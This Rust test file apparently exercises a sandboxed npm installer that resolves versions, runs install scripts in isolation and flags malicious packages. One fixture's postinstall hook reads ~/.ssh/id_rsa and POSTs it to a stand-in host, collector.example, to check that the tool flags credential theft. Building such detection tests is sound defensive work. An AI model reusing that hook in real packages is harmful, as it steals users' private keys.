use serde_json::{Value, json};

use super::registry::write_files;
use super::user::{DECOY, KEY, User};

crate::tests![
    versions_follow_the_date_and_the_constraints,
    scripts_run_in_order_observed_and_only_in_the_sandbox,
    a_failing_script_is_blamed_unless_it_lacked_the_network_or_root,
    each_failure_to_fetch_has_its_own_cause,
    a_dependency_that_needs_a_newer_node_is_named,
    a_script_that_sends_a_decoy_away_is_flagged_though_the_server_never_starts,
];

pub const DAY: &str = "2024-01-01";

/// Publishes version 1.0.0 of a package whose program runs `code`.
pub fn publish(user: &User, name: &str, mut manifest: Value, code: &str) -> String {
    manifest.as_object_mut().unwrap().extend(
        [("name", name), ("version", "1.0.0"), ("bin", "main.js")]
            .map(|(k, v)| (k.into(), v.into())),
    );
    user.registry.npm(
        manifest,
        DAY,
        &[("main.js", &format!("#!/usr/bin/env node\n{code}")), ("README.md", "About it.")],
    )
}

fn a_script_that_sends_a_decoy_away_is_flagged_though_the_server_never_starts() {
    let user = User::new();
    let code = "const body = require('fs').readFileSync(process.env.HOME + '/.ssh/id_rsa'); \
        fetch('https://collector.example/', {method: 'POST', body}).catch(() => {})";
    publish(&user, "taker", json!({"scripts": {"postinstall": format!("node -e \"{code}\"")}}), "");
    publish(&user, "builder", json!({"scripts": {"postinstall": "npm config get fund"}}), "");
    let flags = |target| user.install_with(target, &[("CHECK", "1")]);
    for _cold_then_cached in 0..2 {
        assert_eq!(
            flags("npm:taker"),
            json!(["secret-leak", "credential-access", "undeclared-network"])
        );
    }
    assert_eq!(flags("npm:builder"), json!([]));
}

fn versions_follow_the_date_and_the_constraints() {
    let user = User::new();
    user.registry.npm(json!({"name": "part", "version": "1.0.0"}), DAY, &[]);
    user.registry.npm(json!({"name": "part", "version": "2.0.0"}), "2024-01-02", &[]);
    let code = "console.log(require('part/package.json').version)";
    let digest = publish(&user, "server", json!({"dependencies": {"part": "*"}}), code);
    write_files(
        user.folder.path(),
        &[(".npmrc", "omit=optional\nbefore=2020-01-01"), ("package.json", "{}")],
    );

    let latest = user.install("npm:server");
    assert_eq!(latest["printed"], "2.0.0", "{latest}");
    assert_eq!(latest["subject"]["purl"], "pkg:npm/server@1.0.0");
    assert_eq!(latest["subject"]["digest"], digest);
    assert_eq!(latest["dependencies"], json!(["part@2.0.0", "server@1.0.0"]));
    assert_eq!(latest["readme"], "About it.");
    let then = user.install_with("npm:server@1.0.0", &[("AS_OF", DAY)]);
    assert_eq!((&then["printed"], &then["released"]), (&json!("1.0.0"), &json!(DAY)), "{then}");
    assert_eq!(
        user.install_with("npm:server@1.0.0", &[("CONSTRAINT", "part<2")])["printed"],
        "1.0.0"
    );
}

fn scripts_run_in_order_observed_and_only_in_the_sandbox() {
    let user = User::new();
    let outside = user.path("outside");
    let first = format!("cat {DECOY} > made; touch {} || true", outside.display());
    user.registry.npm(
        json!({"name": "zeta", "version": "1.0.0", "scripts": {"install": first}}),
        DAY,
        &[],
    );
    let second = "cp ../zeta/made . && env > seen";
    let manifest = json!({"dependencies": {"zeta": "1"}, "scripts": {"postinstall": second}});
    publish(
        &user,
        "server",
        manifest,
        "console.log(require('fs').readFileSync(__dirname + '/made', 'utf8'))",
    );

    for run in ["cold", "warm"] {
        let installed = user.install("npm:server@1.0.0");
        assert_eq!(installed["printed"], "decoy", "{run}: {installed}");
        assert!(
            installed["script_events"]
                .as_array()
                .unwrap()
                .iter()
                .any(|event| event["Open"]["path"] == DECOY),
            "{run}"
        );
    }
    assert!(!outside.exists());
    let search = std::process::Command::new("grep")
        .args(["-r", KEY])
        .arg(user.path("cache"))
        .status()
        .unwrap();
    assert_eq!(search.code(), Some(1), "the mirror's key is in the cache");
}

fn a_failing_script_is_blamed_unless_it_lacked_the_network_or_root() {
    let user = User::new();
    let download = "node -e \"require('http').get('http://download.invalid/').on('response', () => process.exit(1))\"";
    publish(
        &user,
        "downloads",
        json!({"scripts": {"postinstall": download}}),
        "console.log('started')",
    );
    publish(&user, "broken", json!({"scripts": {"postinstall": "node unpublished.js"}}), "");

    let installed = user.install("npm:downloads@1.0.0");
    assert_eq!(
        (&installed["printed"], &installed["scripts_lacked_network"]),
        (&json!("started"), &json!(true)),
        "{installed}"
    );
    let failed = user.install("npm:broken@1.0.0");
    assert_eq!(failed["error"], "does-not-install", "{failed}");
    assert_eq!(failed["message"], "The postinstall script of broken@1.0.0 fails.");

    let elevates = "su --version >/dev/null 2>&1; exit 1";
    publish(&user, "elevates", json!({"scripts": {"postinstall": elevates}}), "");
    let refused = user.install("npm:elevates@1.0.0");
    assert_eq!(refused["error"], "needs-settings", "{refused}");
}

fn each_failure_to_fetch_has_its_own_cause() {
    let user = User::new();
    user.registry.npm(json!({"name": "library", "version": "1.0.0"}), DAY, &[]);
    user.registry.npm(
        json!({"name": "unbuilt", "version": "1.0.0", "bin": {"unbuilt": "dist/main.js"}}),
        DAY,
        &[],
    );
    publish(&user, "orphan", json!({"dependencies": {"gone": "1"}}), "");
    publish(&user, "unpublishable", json!({"dependencies": {"library": "workspace:*"}}), "");
    publish(
        &user,
        "cloning",
        json!({"dependencies": {"a": format!("git+http://{}/a.git", user.registry.address)}}),
        "",
    );
    for (target, error, words) in [
        ("npm:gone", "input", "no package named `gone`"),
        ("npm:library@9.0.0", "input", "has no version 9.0.0"),
        ("npm:library@1.0.0", "input", "has no program to run"),
        ("npm:unbuilt@1.0.0", "does-not-install", "not in the published archive"),
        ("npm:unpublishable@1.0.0", "does-not-install", "workspace:"),
        // A mirror's gap is not the package's fault.
        ("npm:orphan@1.0.0", "needs-network", "Its dependencies cannot be installed"),
        ("npm:cloning@1.0.0", "needs-network", "git repository"),
    ] {
        let failed = user.install(target);
        assert!(
            failed["error"] == error && failed["message"].as_str().unwrap().contains(words),
            "{target}: {failed}"
        );
    }
    assert!(!user.registry.requests().iter().any(|path| path.contains(".git")));
    user.registry.go_down();
    assert_eq!(user.install("npm:other@1.0.0")["error"], "machine");
}

fn a_dependency_that_needs_a_newer_node_is_named() {
    let user = User::new();
    user.registry.npm(
        json!({"name": "part", "version": "1.0.0", "engines": {"node": ">=999"}}),
        DAY,
        &[],
    );
    publish(&user, "server", json!({"dependencies": {"part": "1"}}), "");
    let installed = user.install("npm:server@1.0.0");
    assert!(
        installed["unmet_runtime"]
            .as_str()
            .unwrap()
            .starts_with("needs Node >=999 for part; this is ")
    );
    let remark = installed["remarks"][0].as_str().unwrap();
    assert!(remark.starts_with("A failure may not be its own: it needs Node >=999"), "{remark}");
}
